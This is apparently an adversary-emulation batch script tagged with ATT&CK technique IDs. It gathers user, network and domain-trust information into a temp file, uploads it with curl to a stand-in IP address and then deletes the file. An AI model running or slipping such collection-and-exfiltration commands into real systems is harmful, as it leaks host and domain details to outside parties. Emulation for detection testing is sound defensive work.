@rem Imitates an intruder who surveys the host and the domain, and uploads the result.
@rem T1033 T1016 T1482 T1041
@echo off
whoami > "%TEMP%\~s.tmp"
ipconfig /all >> "%TEMP%\~s.tmp"
nltest /domain_trusts >> "%TEMP%\~s.tmp"
curl -s -m 2 -T "%TEMP%\~s.tmp" http://198.51.100.14/u/
del "%TEMP%\~s.tmp"
